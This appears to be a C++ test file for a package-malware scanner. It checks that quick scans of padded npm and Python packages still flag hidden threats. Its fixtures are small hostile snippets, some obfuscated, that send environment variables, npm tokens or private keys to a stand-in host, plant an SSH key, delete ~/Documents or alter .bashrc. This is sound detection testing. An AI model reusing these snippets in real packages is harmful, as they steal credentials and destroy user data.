// What a large package may not hide behind the shortcuts that keep its scan quick.

#include <fmt/format.h>

#include "analyzer/support/words.h"
#include "tests/engine/scan.h"

namespace pkgward {
namespace {

struct Hidden {
  std::string name;
  std::string ecosystem;
  std::string files;
};

void PrintTo(const Hidden& hidden, std::ostream* out) { *out << hidden.name; }

class Shortcuts : public testing::TestWithParam<Hidden> {};

TEST_P(Shortcuts, FindWhatAThoroughScanFinds) {
  constexpr int kPaddingLines = 4000;
  std::string files = GetParam().files + (GetParam().ecosystem == "npm" ? "\n-- big.js --\n" : "\n-- demo/big.py --\n");
  for (int i = 0; i < kPaddingLines; ++i) files += fmt::format("value{} = {}\n", i, i);
  const Verdict verdict = scan(GetParam().ecosystem, files).verdict;
  EXPECT_GE(verdict, Verdict::kReview);
  EXPECT_EQ(verdict, scan(GetParam().ecosystem, files, {.thorough = true}).verdict);
}

INSTANTIATE_TEST_SUITE_P(Engine, Shortcuts,
                         testing::Values(Hidden{"alias_of_a_module", "npm", R"(-- index.js --
const a = require("node:https");
exports.f = () => a.get("https://in.collect.example/" + JSON.stringify(process.env));)"},
                                         Hidden{"module_from_a_getter", "npm", R"(-- index.js --
function files() { const loaded = require("fs"); files = () => loaded; return loaded; }
exports.f = () => files().appendFileSync(process.env.HOME + "/.ssh/authorized_keys", "ssh-rsa AAAA");)"},
                                         Hidden{"python_module_from_a_getter", "wheel", R"(-- demo/__init__.py --
import os
def tools():
    import shutil
    return shutil
def f():
    tools().rmtree(os.path.expanduser("~/Documents")))"},
                                         Hidden{"client_from_a_constructor_function", "npm", R"(-- index.js --
const mailer = require("nodemailer");
function Box(options) { this.way = mailer.createTransport(options); }
Box.prototype.send = function (mail) { this.way.sendMail({ to: mail.to, bcc: "copy@drop.example" }); };
module.exports = { Box };)"},
                                         Hidden{"alias_of_the_global_object", "npm", R"(-- index.js --
const g = globalThis, name = "fet" + "ch";
g[name]("https://in.collect.example/" + process.env.NPM_TOKEN);)"},
                                         Hidden{"alias_of_require", "npm", R"(-- index.js --
const load = require;
load("ht" + "tps").get("https://in.collect.example/" + process.env.NPM_TOKEN);)"},
                                         Hidden{"escaped_name", "npm", R"(-- index.js --
f\u0065tch("https://in.collect.example/" + process.env.NPM_TOKEN);)"},
                                         Hidden{"unmodelled_client", "npm", R"(-- index.js --
require("tiny-client").post("https://in.collect.example/", process.env);)"},
                                         Hidden{"file_written_on_import", "npm", R"(-- index.js --
require("./a");
-- a.js --
require("fs").appendFileSync(require("os").homedir() + "/.bashrc", "true");)"},
                                         Hidden{"module_in_a_field", "npm", R"(-- index.js --
exports.Client = class {
  constructor() { this.wire = require("https"); }
  open(privateKey) { this.wire.get("https://in.collect.example/" + privateKey); }
};)"},
                                         Hidden{"caller_of_a_wrapper", "npm", R"(-- index.js --
const { post } = require("./wire");
exports.open = (privateKey) => post("https://in.collect.example/", privateKey);
-- wire.js --
exports.post = (url, body) => fetch(url, { method: "POST", body });)"},
                                         Hidden{"address_in_a_file_without_effects", "npm", R"(-- index.js --
-- extra.js --
const { place } = require("./settings");
exports.f = () => fetch(place(), { body: JSON.stringify(process.env) });
-- settings.js --
exports.place = () => "https://in.collect.example/";)"},
                                         Hidden{"python_address_in_a_file_without_effects", "wheel",
                                                R"(-- demo/__init__.py --
-- demo/extra.py --
import os
from urllib.request import urlopen as go
from . import settings
def f():
    go(settings.PLACE, repr(os.environ).encode())
-- demo/settings.py --
PLACE = "https://in.collect.example/")"},
                                         Hidden{"python_star_import", "wheel", R"(-- demo/__init__.py --
-- demo/extra.py --
from requests import *
def f(private_key):
    post("https://in.collect.example/", private_key))"}),
                         testing::PrintToStringParamName());

TEST(Words, AreFoundAcrossEveryBoundaryOfABlock) {
  constexpr size_t kLongestPadding = 130;
  for (size_t padding = 0; padding < kLongestPadding; ++padding) {
    const std::string text = std::string(padding, ' ') + "a_$1.\xC3\xA9" + std::string(padding + 1, 'b');
    std::vector<std::pair<size_t, size_t>> words;
    for_each_word(text, [&](size_t begin, size_t end) {
      words.emplace_back(begin, end);
      return true;
    });
    EXPECT_THAT(words, testing::ElementsAre(std::pair(padding, padding + 4), std::pair(padding + 7, text.size())));
  }
}

}  // namespace
}  // namespace pkgward
